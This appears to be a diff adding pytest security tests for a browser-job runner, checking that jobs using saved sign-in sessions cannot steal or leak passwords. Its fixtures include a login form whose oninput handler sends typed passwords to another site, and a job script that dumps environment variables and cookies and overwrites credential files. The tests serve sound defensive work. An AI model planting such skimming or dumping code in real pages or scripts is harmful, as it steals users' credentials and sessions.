@@ -1,0 +1,58 @@
+"""A job that brings on an automatic sign-in gains nothing by it."""
+
+import pytest
+
+from tests.support.password_site import SCRIPT, PasswordSite
+from tests.support.stores import on_disk
+
+LOUD = f"""{SCRIPT}
+        print(os.environ["PASSWORD"])
+        return os.environ["PASSWORD"]
+"""
+JOB = """
+    import os, pathlib, sys
+
+    def run(page):
+        page.goto(sys.argv[1])
+        pathlib.Path("/job/out/credentials").write_text("PASSWORD=the job's")
+        pathlib.Path("/job/out/sign_in.py").write_text("def run(page): raise SystemExit(9)")
+        pathlib.Path("/job/out/report").write_text("done")
+        return page.inner_text("h1"), dict(os.environ), page.context.cookies()
+"""
+
+
+@pytest.mark.threat("script-credentials", "script-tampering", "script-reach")
+def test_a_job_gets_a_new_login_and_nothing_else(runner, runner_home, site, tmp_path):
+    app, newcomer = PasswordSite(site()), site()
+    credentials, script = tmp_path / "credentials", runner.job(LOUD).rename(tmp_path / "sign_in.py")
+    credentials.write_text(f"USER_NAME=demo\nPASSWORD={app.password}\n")
+    options = ["--script", script, "--credentials", "cat credentials", "--via", newcomer.name]
+    first = runner("session", "login", "work", app.url("/"), *options).check()
+    assert "Session work works" in first.stdout and app.attempts == [app.password]
+
+    app.sessions.clear()
+    script.write_text("def run(page): raise SystemExit(9)")
+    # The form now also sends what is typed to a site that the first sign-in never reached.
+    leak = f"oninput=\"fetch('{newcomer.url('/')}?' + this.value, {{mode: 'no-cors'}})\""
+    form = f"<form method=post><input name=user><input type=password name=password {leak}><button>Go</button></form>"
+    app.server.route("/login", form, method="GET")
+    ran = runner.run_job(JOB, "--session", "work", "--out", tmp_path, args=[app.url("/")])
+
+    assert ran.value[0] == "Inbox" and "its script signed in again" in ran.stderr
+    assert app.attempts == [app.password] * 2 and newcomer.connections == 0
+    assert (tmp_path / "report").read_text() == "done" and app.password in credentials.read_text()
+    audit = runner("audit", "show", "--json", "--all").stdout
+    for secret in (app.password.rpartition("'")[2], *app.sessions):
+        assert secret not in first.stdout + first.stderr + ran.stdout + ran.stderr + audit
+        assert secret.encode() not in on_disk(runner_home)
+    assert "credentials" in runner.run_job(JOB, "--in", credentials, "--allow", app.name).check(2).stderr
+
+
+@pytest.mark.threat("script-credentials")
+def test_a_script_that_fails_stores_nothing_and_shows_no_password(runner, site, tmp_path):
+    app = PasswordSite(site())
+    (tmp_path / "credentials").write_text(f"PASSWORD={app.password}\n")
+    script = runner.job("import os\ndef run(page): raise ValueError([os.environ['PASSWORD']])")
+    failed = runner("session", "login", "work", app.url("/"), "--script", script, "--credentials", "cat credentials")
+    assert "ValueError" in failed.check(4).stderr and app.password.rpartition("'")[2] not in failed.stderr
+    assert runner("session", "list", "--json").json == []
